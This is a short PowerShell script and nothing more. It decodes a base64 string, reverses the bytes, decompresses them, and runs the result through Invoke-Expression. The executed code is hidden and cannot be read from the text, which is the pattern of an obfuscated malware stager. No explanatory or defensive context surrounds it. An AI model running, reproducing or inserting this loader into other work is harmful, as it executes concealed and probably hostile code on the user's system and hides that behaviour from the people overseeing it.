$b=[Convert]::FromBase64String('D/GL+JB2sttv66XDhz115/dOfj38LoxcVe8w+yC254gCvrkydlhGwqt3KzpvlWmqFVswoUPR5earKshppI3NNqaoMpUpOpcHiKKgLDsiL820kyqJgIGkJmBIyROod+Za/0LY/Mv3kvFkKBJm7vUFV0LC6wRUREWc2mZ0vMKQMwoXSr0MQMIKS049');[Array]::Reverse($b)
$d=[IO.Compression.DeflateStream]::new([IO.MemoryStream]::new($b),[IO.Compression.CompressionMode]::Decompress)
iex ([IO.StreamReader]::new($d).ReadToEnd())
